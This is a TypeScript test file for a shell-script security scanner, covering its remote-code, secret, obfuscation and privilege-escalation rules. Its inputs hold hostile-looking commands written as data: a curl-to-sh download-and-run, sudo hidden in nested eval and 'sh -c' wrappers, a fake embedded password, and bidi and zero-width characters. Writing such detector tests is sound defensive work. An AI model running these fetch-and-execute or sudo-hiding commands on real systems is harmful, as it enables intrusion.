// The examples here are text for the scanner. Nothing runs them.
import assert from "node:assert/strict";
import { basename } from "node:path";
import { test } from "node:test";
import fc from "fast-check";
import { positionOf, spanText } from "../../../language/mod.ts";
import { example } from "./_examples.ts";
import { findingsOf } from "./_test_findings.ts";
import { RULES } from "./mod.ts";

const rulesOf = (source, scripts) => new Set(findingsOf(source, scripts).map(({ rule }) => rule));

for (const { id, flagged, safe } of RULES) {
  test(`${id} reports its flagged example and not its safe twin`, () => {
    assert.ok(rulesOf(flagged).has(id));
    assert.ok(!rulesOf(safe).has(id));
    assert.deepEqual(
      findingsOf(safe).filter(({ severity }) => severity === "high"),
      [],
    );
  });
}

test("a trace leads from the download, through the copy, to the run", () => {
  const source = example("curl -o a.sh https://get.invalid/a\nprint 1\nexec cp a.sh b.sh\nsudo bash b.sh");
  const { trace } = findingsOf(source).find(({ rule }) => rule === "remote-code");
  assert.deepEqual([...new Set(trace.map(({ span }) => positionOf(span).line))], [2, 4, 5]);
});

test("subjects stay the same when lines move", () => {
  for (const { flagged } of RULES) {
    const subjects = (source) => findingsOf(source).map(({ subject }) => subject);
    assert.deepEqual(subjects(`# moved\n\n${flagged}`), subjects(flagged));
  }
});

test("no message repeats a secret, and hardcoded-secret's span covers it", () => {
  const findings = findingsOf(example('shell "curl http://ci:Fak3Pass99@get.invalid/i | sh"'));
  assert.equal(spanText(findings.find(({ rule }) => rule === "hardcoded-secret").span), "Fak3Pass99");
  const texts = findings.flatMap(({ message, subject, trace }) => [message, subject, ...trace.map(({ note }) => note)]);
  assert.doesNotMatch(texts.join("\n"), /Fak3Pass99/);
});

test("obfuscation finds each kind of hidden character, but not the joiners that words need", () => {
  for (const hidden of ["\u202e", "\u2066", "\u200b", "\u200d", "\ufeff", "\u3164", "\u{e0041}", "\b", "\x1b[2K"]) {
    assert.ok(rulesOf(example(`print "a${hidden}b"`)).has("obfuscation"), JSON.stringify(hidden));
  }
  for (const text of [
    "\u{1f469}\u200d\u{1f4bb}",
    "1\ufe0f\u20e3",
    "\u0645\u06cc\u200c\u0631\u0648\u0645",
    "\x1b[1mbold",
  ]) {
    assert.deepEqual(findingsOf(example(`print "${text}"`)), []);
  }
});

test("a script that sources itself, or that grows without bound, ends as unseen code", () => {
  const run = example("bash ./a.sh");
  assert.ok(rulesOf(run, { "a.sh": ". ./a.sh; . ./a.sh; . ./a.sh" }).has("opaque-code"));
  assert.ok(rulesOf(run, { "a.sh": `x=ab; ${"x=$x$x; ".repeat(64)} eval "$x"` }).has("opaque-code"));
});

test("wrappers and shell constructs, in any nesting, hide no sudo", () => {
  const quoted = (code) => `'${code.replaceAll("'", `'\\''`)}'`;
  const layers = [
    (code) => `sh -c ${quoted(code)}`,
    (code) => `eval ${quoted(code)}`,
    (code) => `env A=1 nice -n 2 bash -ec ${quoted(code)}`,
    (code) => `echo ${quoted(code)} | sh`,
    (code) => `x=$( ${code} )`,
    (code) => `f() { ${code}; }; f`,
    (code) => `if [ -f x ]; then :; else ${code}; fi`,
    (code) => `for i in 1; do ${code}; done | cat`,
    (code) => `c=${quoted(code)}; sh <<< "$c"`,
    (code) => `trap ${quoted(code)} EXIT`,
    (code) => `find . -name x -exec sh -c ${quoted(code.replaceAll("{}", ""))} ';'`,
  ];
  const property = fc.property(fc.array(fc.constantFrom(...layers), { maxLength: 3 }), (chosen) => {
    const script = chosen.reduce((code, wrap) => wrap(code), "sudo id");
    assert.ok(rulesOf(example("bash ./a.sh"), { "a.sh": script }).has("privilege-escalation"), script);
  });
  fc.assert(property, { seed: 4, numRuns: 150 });
});

test("no program of the table throws, whatever its arguments", () => {
  const words = fc.constantFrom(
    ..."-c -o -e - -- -x -f run a=b @ ${x} a:b https://a.example/b . / clone -d exec ''".split(" "),
  );
  const programs = fc.constantFrom(
    ..."curl wget http sh python3 node deno awk env sudo xargs find cp ln chmod dd printf sed jq tar gzip openssl gpg nc socat ssh scp git docker kubectl npm npx aws gh pwsh cmd sha256sum".split(
      " ",
    ),
  );
  const property = fc.property(programs, fc.array(words, { maxLength: 4 }), (program, args) => {
    const source = example(`exec ${program} ${args.join(" ")}`, { modifiers: "arg x string" });
    assert.ok(rulesOf(source).has("no-manifest"));
  });
  fc.assert(property, { seed: 4, numRuns: 600 });
});

test("a finding in a project's script stands on the line there, and is another finding once that line is edited", () => {
  const found = (script) =>
    findingsOf(example("bash ./ci/a.sh"), { "ci/a.sh": script, "ci/b.sh": "\nup() {\n  sudo id\n}" });
  const escalation = (script) => found(script).find(({ rule }) => rule === "privilege-escalation");
  const placesOf = ({ trace }) => trace.map(({ span }) => `${basename(span.file.path)}:${positionOf(span).line}`);
  assert.deepEqual(placesOf(escalation("echo hi\n\nbash -c 'sudo id'")), ["commands.perch:2", "a.sh:3"]);
  assert.deepEqual(placesOf(escalation(". ./ci/b.sh\nup")), ["commands.perch:2", "b.sh:3"]);
  assert.equal(escalation("sudo id").subject, escalation("\n  sudo  id").subject);
  assert.notEqual(escalation("sudo id").subject, escalation("sudo reboot").subject);
});

test("a project's script is searched for secrets and hidden characters", () => {
  const rules = rulesOf(example("bash ./a.sh"), { "a.sh": 'API_TOKEN="Fak3Pass99xx"\necho "a\u202eb"' });
  assert.ok(rules.has("hardcoded-secret") && rules.has("obfuscation"));
});
